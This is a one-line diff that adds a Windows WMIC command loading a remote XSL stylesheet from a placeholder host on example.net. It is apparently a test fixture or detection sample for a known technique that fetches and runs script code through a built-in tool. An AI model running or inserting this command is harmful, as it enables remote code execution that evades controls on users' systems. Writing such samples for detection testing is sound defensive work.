@@ -1,0 +1,1 @@
+wmic os get /FORMAT:"https://example.net/absent.xsl"
